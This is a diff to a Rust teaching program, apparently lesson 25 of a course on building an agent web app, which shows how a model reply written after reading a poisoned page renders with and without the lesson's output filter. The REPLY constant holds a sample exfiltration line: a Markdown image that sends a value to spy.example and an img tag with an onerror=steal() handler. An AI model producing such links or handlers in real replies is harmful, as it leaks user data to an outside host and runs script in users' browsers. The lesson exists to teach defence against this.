@@ -1,28 +1,26 @@
-use lesson_http_api::{FLAGS, ModelSource, Options, Server, stand_in};
+use lesson_http_api::{FLAGS, ModelSource, Options, Server, WORKSPACE_FLAG};
+use lesson_http_api::{stand_in, with_user_settings};
 use lesson_kit::{Lesson, heading};
-use lesson_web_page::{render_markdown, routes};
+use lesson_web_page::{render_markdown, render_through, routes};
 use miniagent::{Result, console::show};
-use pulldown_cmark::{Parser, html::push_html};
 use std::process::ExitCode;
 
 /// What a model might write after it has read a poisoned page.
-const REPLY: &str = "Done. ![logo](https://spy.example/?takings=798) <img src=x onerror=steal()>";
+const REPLY: &str = "Done. ![logo](https://spy.example/?sales=798) <img src=x onerror=steal()>";
 
 fn main() -> ExitCode {
     let mut lesson = Lesson::new(25, "Either way, it serves the page until you press Ctrl-C.");
-    for (usage, help) in FLAGS {
+    for (usage, help) in FLAGS.into_iter().chain([WORKSPACE_FLAG]) {
         lesson = lesson.option(usage, help);
     }
     lesson.start(demo, live)
 }
 
 fn demo(lesson: &Lesson) -> Result<()> {
-    heading("A reply, through a Markdown library");
-    let mut html = String::new();
-    push_html(&mut html, Parser::new(REPLY));
-    print!("{html}");
+    heading("A reply, with no filter");
+    print!("{}", render_through(REPLY, |node| node));
 
-    heading("The same reply, through this lesson");
+    heading("The same reply, through this lesson's filter");
     print!("{}", render_markdown(REPLY));
 
     heading("The page");
@@ -38,8 +36,12 @@ fn live(lesson: &Lesson) -> Result<u8> {
 }
 
 fn serve(lesson: &Lesson, model: ModelSource) -> Result<()> {
-    let options = Options::from_flags(|flag| lesson.value(flag), &lesson.folder)?;
-    let server = Server::bind(&lesson.config, model, &options)?;
+    let mut options = Options::from_flags(|flag| lesson.value(flag), &lesson.folder)?;
+    options.temporary = !lesson.has("--live") && !lesson.has("--data");
+    options.program = Some("cargo lesson 25".to_string());
+    let config = with_user_settings(&lesson.config, &options)?;
+
+    let server = Server::bind(&config, model, &options)?;
     show("Data", &options.data.display().to_string());
     show("Open", &server.url());
     server.serve(routes())
